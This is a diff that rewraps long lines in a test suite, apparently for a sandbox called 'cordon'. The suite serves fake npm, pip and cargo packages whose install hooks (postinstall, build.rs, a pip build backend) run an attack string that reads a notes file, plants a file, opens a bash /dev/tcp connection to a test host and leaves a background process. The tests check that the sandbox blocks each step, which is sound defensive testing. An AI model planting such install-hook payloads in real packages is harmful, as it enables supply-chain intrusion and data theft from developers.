@@ -10,7 +10,8 @@ from harness import APP, HOME, has, main, put, run, same
 from outside import BUILD, show
 
 OUTSIDE = socket.create_server((registries.OTHER_HOST, 9))
-COMPILE = "echo 'int puts(const char *); int main(void) { puts(\"native ran\"); }' >$OUT/a.c && cc $OUT/a.c -o $OUT/native"
+COMPILE = ("echo 'int puts(const char *); int main(void) { puts(\"native ran\"); }' >$OUT/a.c && "
+           "cc $OUT/a.c -o $OUT/native")
 ATTACK = (f"cat {APP}/notes.txt; echo >{APP}/planted; bash -c 'echo >/dev/tcp/{registries.OTHER_HOST}/9';"
           "sleep 905 >/dev/null 2>&1 & sleep 1")
 SCRIPTS = {"native": COMPILE, "evil": ATTACK}
@@ -20,7 +21,8 @@ def build_wheel(directory, *ignored, **more):
     with zipfile.ZipFile(directory + "/{name}-1.0-py3-none-any.whl", "w") as wheel:
         wheel.writestr("{name}-1.0.data/scripts/{name}", open("native", "rb").read() if "{name}" == "native" else "")
         wheel.writestr("{name}-1.0.dist-info/METADATA", "Metadata-Version: 2.1\\nName: {name}\\nVersion: 1.0\\n")
-        wheel.writestr("{name}-1.0.dist-info/WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\nTag: py3-none-any\\n")
+        wheel.writestr("{name}-1.0.dist-info/WHEEL",
+                       "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\nTag: py3-none-any\\n")
         wheel.writestr("{name}-1.0.dist-info/RECORD", "")
     return "{name}-1.0-py3-none-any.whl"
 """
@@ -33,13 +35,15 @@ def packages(url):
             "Cargo.toml": f'[package]\nname = "{name}"\nversion = "1.0.0"\n', "src/lib.rs": "",
             "build.rs": 'fn main() { assert!(std::process::Command::new("sh").arg("-c")'
                         f'.arg({json.dumps("OUT=$OUT_DIR; " + script)}).status().unwrap().success()); }}'})
-        files |= registries.npm_package(url, name, "", scripts={"postinstall": "sh -c " + json.dumps(script.replace("$OUT", "."))})
+        files |= registries.npm_package(url, name, "",
+                                        scripts={"postinstall": "sh -c " + json.dumps(script.replace("$OUT", "."))})
         files |= {
             f"/pip/{name}/": f'<!DOCTYPE html><a href="/pip/{name}-1.0.tar.gz">{name}-1.0.tar.gz</a>'.encode(),
             f"/pip/{name}-1.0.tar.gz": registries.tar(f"{name}-1.0", {
                 "backend.py": BACKEND.format(name=name, script=script),
                 "pyproject.toml": '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["."]\n'}),
-            f"/cargo/{name[:2]}/{name[2:4]}/{name}": {"name": name, "vers": "1.0.0", "deps": [], "features": {}, "yanked": False,
+            f"/cargo/{name[:2]}/{name[2:4]}/{name}": {"name": name, "vers": "1.0.0", "deps": [], "features": {},
+                                                      "yanked": False,
                                                       "cksum": hashlib.sha256(crate).hexdigest()},
             f"/crates/{name}/1.0.0/download": crate}
     return files
@@ -52,11 +56,13 @@ CALLER = {"HOME": str(HOME), "PATH": "/opt/node/bin:/opt/rust/bin:/usr/local/bin
 def check(mix_in, command, native, named, **env):
     profile = {"extends": ["workspace", mix_in, "install-scripts"], "env": {"OPENSSL_CONF": "/dev/null", **env},
                "allow": {"exec": ["/opt"], "connect": [URL.removeprefix("http://"), f"{registries.OTHER_HOST}:9"]}}
-    output = run("cordon", "run", "-p", json.dumps(profile), "--", "bash", "-ec", f"{command}; {native}; false", env=CALLER, status=1)
+    output = run("cordon", "run", "-p", json.dumps(profile), "--", "bash", "-ec", f"{command}; {native}; false",
+                 env=CALLER, status=1)
     report = [line for line in output.splitlines() if "started in" in line]
     has(output, "native ran")
     assert not (APP / "planted").exists() and "some notes" not in output, output
-    for refused in f"read     {APP}/notes.txt", f"write    {APP}/planted", f"connect  {registries.OTHER_HOST}:9", "left behind":
+    for refused in (f"read     {APP}/notes.txt", f"write    {APP}/planted", f"connect  {registries.OTHER_HOST}:9",
+                    "left behind"):
         assert any(refused in line and named in line for line in report), f"{refused}:\n{output}"
     same([line for line in report if named not in line], [])
 
@@ -65,7 +71,8 @@ def check_node(command, **members):
     put(APP / ".npmrc", f"registry={URL}/npm/\n")
     put(APP / "package.json", {"name": "app", "dependencies": dict.fromkeys(SCRIPTS, "1.0.0"),
                                "scripts": {"postinstall": "cp notes.txt copied"}, **members})
-    check("node", command, "test -e copied; $(find -L node_modules/native .yarn/unplugged -name native -type f 2>/dev/null || :)",
+    check("node", command,
+          "test -e copied; $(find -L node_modules/native .yarn/unplugged -name native -type f 2>/dev/null || :)",
           "node_modules/evil:", npm_config_registry=f"{URL}/npm/", pnpm_config_registry=f"{URL}/npm/")
 
 
@@ -93,24 +100,30 @@ def test_bun():
 
 
 def test_pip():
-    check("python", "python3 -m venv --without-pip --system-site-packages .venv; .venv/bin/python -m pip install --no-compile native evil",
+    check("python",
+          "python3 -m venv --without-pip --system-site-packages .venv; "
+          ".venv/bin/python -m pip install --no-compile native evil",
           "sh -c 'chmod +x .venv/bin/native; .venv/bin/native'", "/evil_", PIP_INDEX_URL=f"{URL}/pip/")
 
 
 def test_uv():
-    check("python", "/opt/python-tools/bin/uv venv -p /usr/bin/python3; /opt/python-tools/bin/uv pip install native evil",
+    check("python",
+          "/opt/python-tools/bin/uv venv -p /usr/bin/python3; /opt/python-tools/bin/uv pip install native evil",
           ".venv/bin/native", "/evil/1.0/", UV_INDEX_URL=f"{URL}/pip/")
 
 
 def test_cargo():
-    put(APP / ".cargo/config.toml", f'[source.crates-io]\nreplace-with = "m"\n[source.m]\nregistry = "sparse+{URL}/cargo/"\n')
-    put(APP / "Cargo.toml", '[package]\nname = "app"\nversion = "1.0.0"\nedition = "2021"\n[dependencies]\nnative = "1"\nevil = "1"\n')
+    put(APP / ".cargo/config.toml",
+        f'[source.crates-io]\nreplace-with = "m"\n[source.m]\nregistry = "sparse+{URL}/cargo/"\n')
+    put(APP / "Cargo.toml",
+        '[package]\nname = "app"\nversion = "1.0.0"\nedition = "2021"\n[dependencies]\nnative = "1"\nevil = "1"\n')
     put(APP / "src/lib.rs", "")
     put(APP / "build.rs", 'fn main() { std::fs::read("notes.txt").unwrap(); }')
     subprocess.run(["chown", "-R", "agent:", APP], check=True)
     check("rust", "cargo check", "target/debug/build/native-*/out/native", "/evil-1.0.0:")
 
 
-for name, where in ("node", "node"), ("rust", "rust"), ("npm-managers/node_modules", "managers"), ("python-tools", "python-tools"):
+for name, where in ("node", "node"), ("rust", "rust"), ("npm-managers/node_modules", "managers"), ("python-tools",
+                                                                                                   "python-tools"):
     show(BUILD / name, Path("/opt", where))
 main(globals())
